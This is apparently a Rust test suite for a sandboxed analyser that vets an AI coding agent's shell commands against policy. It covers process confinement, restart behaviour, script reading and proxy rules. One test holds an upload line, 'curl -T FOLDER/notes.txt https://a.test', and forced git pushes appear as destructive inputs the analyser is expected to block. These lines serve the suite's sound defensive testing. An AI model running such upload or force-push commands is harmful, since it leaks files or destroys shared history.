//! Commands are analysed in a confined process, apart from the kernel's key.

use rustix::process::Pid;

use super::Effect::{Blocked, Runs};
use super::*;
use crate::fixture::{call, eventually, was_carried_out};

/// The kernel's children.
fn analysers(fixture: &HookFixture) -> Vec<Pid> {
    let socket = UnixStream::connect(fixture.0.path("state/kernel.sock")).unwrap();
    let kernel = rustix::net::sockopt::socket_peercred(socket).unwrap().pid;
    let is_child = |pid: &Pid| status(*pid).contains(&format!("PPid:\t{}\n", kernel.as_raw_pid()));
    let names = std::fs::read_dir("/proc").unwrap().flatten().map(|entry| entry.file_name());
    names.filter_map(|name| Pid::from_raw(name.to_str()?.parse().ok()?)).filter(is_child).collect()
}

fn status(process: Pid) -> String {
    std::fs::read_to_string(format!("/proc/{}/status", process.as_raw_pid())).unwrap_or_default()
}

fn has_ended(process: Pid) -> Option<()> {
    let status = status(process);
    (status.is_empty() || status.contains("State:\tZ")).then_some(())
}

#[test]
fn it_is_confined_is_replaced_when_it_dies_and_ends_with_its_kernel() {
    let fixture = with_coding_profile();
    assert_eq!(fixture.shell("claude", "s", "ls"), Runs);
    let [first] = analysers(&fixture)[..] else { panic!("one analyser was expected") };
    assert!(status(first).contains("NoNewPrivs:\t1") && status(first).contains("Seccomp:\t2"));

    kill_process(first, Signal::KILL).unwrap();
    eventually(|| has_ended(first));
    assert_eq!(fixture.shell("claude", "s", "git push --force"), Blocked);
    assert_eq!(fixture.shell("claude", "s", "ls"), Runs);

    let [second] = analysers(&fixture)[..] else { panic!("one analyser was expected") };
    fixture.signal_kernel(Signal::KILL);
    eventually(|| has_ended(second));
}

#[test]
fn it_still_judges_under_a_filter_that_kills_a_process_for_using_landlock() {
    use seccompiler::{BpfProgram, SeccompAction, SeccompFilter};
    let fixture = with_coding_profile();
    let filter = SeccompFilter::new(
        [(libc::SYS_landlock_create_ruleset, Vec::new())].into(),
        SeccompAction::Allow,
        SeccompAction::KillProcess,
        std::env::consts::ARCH.try_into().unwrap(),
    );
    // The hook, and so the kernel, inherit the filter from the thread that starts them.
    let filtered = || {
        seccompiler::apply_filter(&BpfProgram::try_from(filter.unwrap()).unwrap()).unwrap();
        assert_eq!(fixture.shell("claude", "s", "ls"), Runs);
        assert_eq!(fixture.shell("claude", "s", "git push --force"), Blocked);
        let printed = isolated(&fixture.0, "status").output().unwrap().stdout;
        assert!(String::from_utf8(printed).unwrap().contains("analyser runs unconfined"));
    };
    std::thread::scope(|threads| threads.spawn(filtered).join().unwrap());
    let [analyser] = analysers(&fixture)[..] else { panic!("one analyser was expected") };
    let words = std::fs::read_to_string(format!("/proc/{}/cmdline", analyser.as_raw_pid()));
    assert!(words.unwrap().contains("--unconfined"));
}

#[test]
fn it_reads_a_script_that_was_made_beside_the_state_folder_after_it_started() {
    let fixture = with_coding_profile();
    assert_eq!(fixture.shell("claude", "s", "ls"), Runs);
    std::fs::create_dir(fixture.0.path("later")).unwrap();
    for (script, effect) in [("ls", Runs), ("git push --force", Blocked)] {
        fixture.0.write("later/run.sh", script);
        assert_eq!(fixture.shell("claude", "s", "sh later/run.sh"), effect, "{script}");
    }
}

#[test]
fn a_script_that_it_cannot_read_is_not_taken_for_harmless() {
    let fixture = with_coding_profile();
    assert_eq!(fixture.shell("claude", "s", "ls"), Runs);
    fixture.0.write("state/run.sh", "git push --force");
    for command in ["sh state/run.sh", ". state/run.sh", "./state/run.sh"] {
        assert_ne!(fixture.shell("claude", "s", command), Runs, "{command}");
    }
}

#[test]
fn no_other_file_that_is_closed_to_it_is_taken_for_harmless() {
    let fixture = with_coding_profile();
    assert_eq!(fixture.shell("claude", "s", "ls"), Runs);
    std::fs::create_dir(fixture.0.path("open")).unwrap();
    for folder in ["open", "state"] {
        fixture.0.write(&format!("{folder}/notes.txt"), "status");
    }
    for command in ["curl -T FOLDER/notes.txt https://a.test", "echo $(cat FOLDER/notes.txt)"] {
        let effect = |folder| fixture.shell("claude", "s", &command.replace("FOLDER", folder));
        assert_eq!(effect("open"), Runs, "{command}");
        assert_ne!(effect("state"), Runs, "{command}");
    }
}

#[test]
fn each_call_is_analysed_with_the_lists_of_its_own_policy() {
    let fixture = with_coding_profile();
    let stricter = "extends: coding\ncoding: {protected: [deploy]}";
    for (policy, effect) in
        [("extends: coding", Runs), (stricter, Blocked), ("extends: coding", Runs)]
    {
        fixture.0.write("policy.yaml", policy);
        assert_eq!(fixture.shell("claude", "s", "touch deploy"), effect, "{policy}");
    }
}

#[test]
fn a_rule_on_a_tool_that_runs_commands_is_judged_for_a_proxy_too() {
    let site = Site::new();
    site.write(
        "policy.yaml",
        "default: ALLOW\nrules: [{id: push, when: {does: force_push}, decision: DENY}]",
    );
    let mut proxy = site.local_proxy();
    for (id, command, passes) in [(1, "git push", true), (2, "git push -f", false)] {
        let answer = proxy.ask(call(id, "run_command", &json!({"command": command}).to_string()));
        assert_eq!(was_carried_out(&answer), passes, "{answer}");
    }
}
